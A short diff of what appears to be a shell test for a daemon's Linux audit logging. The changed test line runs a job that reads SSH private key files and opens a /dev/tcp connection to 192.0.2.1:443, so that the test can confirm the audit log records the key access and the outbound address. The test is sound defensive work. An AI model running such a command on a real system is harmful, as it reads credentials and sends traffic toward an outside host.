@@ -56,7 +56,7 @@ in_audit_log() {
 	configure '{"audit": {"linux_audit": true}}'
 
 	kill_daemon
-	exits 1 in_job 'cat ~/.ssh/*; echo >/dev/tcp/192.0.2.1/443'
+	exits 1 in_job "cat ~/.ssh/id_ed25519 ~/.ssh/${ODD@Q}; echo >/dev/tcp/192.0.2.1/443"
 	eventually grep -q daddr /var/log/audit/audit.log
 	start_daemon
 	in_audit_log -f "$HOME/.ssh/id_ed25519"
